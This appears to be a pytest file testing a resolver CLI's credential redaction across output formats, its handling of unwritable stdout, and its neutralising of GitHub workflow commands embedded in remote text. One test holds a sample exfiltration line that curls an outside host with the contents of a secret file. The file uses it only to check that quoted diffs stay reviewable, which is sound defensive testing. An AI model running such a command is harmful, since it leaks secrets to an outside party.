"""What never reaches a terminal or a log, and what happens when output cannot be written."""

import json
import os
import re
import subprocess

import pytest

from resolver.cli.redaction import without_credentials
from tests.agents.helpers import add_agent
from tests.installer.helpers import manifest
from tests.support import faults, file_hash, skill

HOST = "raw.githubusercontent.com"


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ("get https://a.io/h?ref=main&k=invented: 404", "get https://a.io/h?ref=main&k=***: 404"),
        ("https://a.io/h?invented#sha256=ab", "https://a.io/h?***#sha256=ab"),
        ('"https://me:invented@a.io/h"', '"https://***@a.io/h"'),
        (".fullsend/https:/invented@a.io/h", ".fullsend/https:/***@a.io/h"),
        ("h.yaml?private_token=invented", "h.yaml?private_token=***"),
        (
            "pkg:generic/h?download_url=https://a.io/h%3Fk%3Dinvented",
            "pkg:generic/h?download_url=https://a.io/h%3F%2A%2A%2A",
        ),
        ('did you mean "https://a.io/kit@v1"?',) * 2,
        ("ssh://git@a.io/kit",) * 2,
    ],
)
def test_credentials_are_hidden(text, shown):
    assert without_credentials(text) == shown


def test_quoted_text_hides_no_command_from_review():
    line = "+curl https://a.io/?id=7&token=$(cat secret)"
    assert without_credentials(line, is_quoted=True) == line


@pytest.mark.parametrize("url", [f"https://{HOST}/acme/h?k=invented", f"https://me:invented@{HOST}/acme/h"])
@pytest.mark.parametrize("command", [["lock"], ["lock", "--json"], ["lint", "--format", "github"]])
def test_no_failure_prints_a_token(forge, project, url, command):
    forge.inject(faults.status(404), forever=True)
    add_agent(project, base=f"{url}#sha256={file_hash(b'')}")
    result = project.run(*command, expect=1)
    assert "a.yaml" in result.stdout + result.stderr and "invented" not in result.stdout + result.stderr


def test_no_report_prints_a_token(forge, project):
    forge.inject(faults.status(200, {}, b"Text.\n"), forever=True)
    add_agent(project, agent=f"https://{HOST}/acme/a.md?k=invented#sha256={file_hash(b'Text.\n')}")
    for command in ("lock -v", "tree", "graph", "sbom", "explain a", "why a.md", "outdated", "verify"):
        for flags in ([], ["--json"]):
            result = project.run(*command.split(), *flags)
            assert result.stdout and "invented" not in result.stdout + result.stderr, command


def test_urls_that_differ_only_in_a_token_stay_apart_in_documents(forge, project):
    forge.inject(faults.status(200, {}, b"Text.\n"), forever=True)
    one, two = (f"https://{HOST}/acme/a.md?k=invented{end}#sha256={file_hash(b'Text.\n')}" for end in ("é", "2"))
    add_agent(project, agent=one, policy=two)
    project.run("lock")
    for command in ("graph --format json", "graph --json"):
        graph = json.loads(project.run(*command.split()).stdout)
        assert len({node["id"] for node in graph["nodes"]}) == 3 and "invented" not in str(graph)
        assert {edge["to"] for edge in graph["edges"]} == {node["id"] for node in graph["nodes"][1:]}
    for bill in (project.run("sbom").json, project.run("sbom", "--json").json["sbom"]):
        refs = {component["bom-ref"] for component in bill["components"]}
        assert len(refs) == len(bill["components"]) and "invented" not in str(bill)
        assert {ref for each in bill["dependencies"] for ref in each["dependsOn"]} == refs
    for form in ("dot", "mermaid"):
        assert "invented" not in project.run("graph", "--format", form).stdout


def test_remote_text_is_no_workflow_command(forge, project):
    text = skill("maps", "::error::one\n  ::add-mask::two\nsee ##[error]three https://a.io/?q=1\n")
    forge.repo("acme/kit").commit({"maps/SKILL.md": text})
    manifest(project, "acme/kit/maps")
    project.run("install")
    plain, as_json = (project.run("skills", "show", "maps", *flags) for flags in ([], ["--json"]))
    assert not re.search(r"(?m)^\s*::|##\[", plain.stdout + as_json.stdout)
    assert "three https://a.io/?q=1" in plain.stdout and as_json.json["text"] == text


@pytest.mark.skipif(not os.path.exists("/dev/full"), reason="needs /dev/full")
@pytest.mark.parametrize("command", [["--version"], ["cache", "info", "--json"]])
def test_a_full_or_closed_stdout_is_an_error(project, command):
    with open("/dev/full", "w") as full:
        assert "cannot write the output" in project.spawn(*command, stdout=full).finish(1).stderr
    assert "cannot write the output" in project.spawn(*command, preexec_fn=lambda: os.close(1)).finish(1).stderr


def test_a_log_of_both_streams_keeps_their_order(project):
    project.write({"../own/SKILL.md": "---\nname: own\ndescription: Ours.\n---\n\u200e\n"})
    process = project.spawn("skills", "add", "./own", stderr=subprocess.STDOUT, env={"PYTHONUNBUFFERED": None})
    log = process.communicate()[0]
    assert log.index("added ") < log.index("warning:") < log.index("installed ")
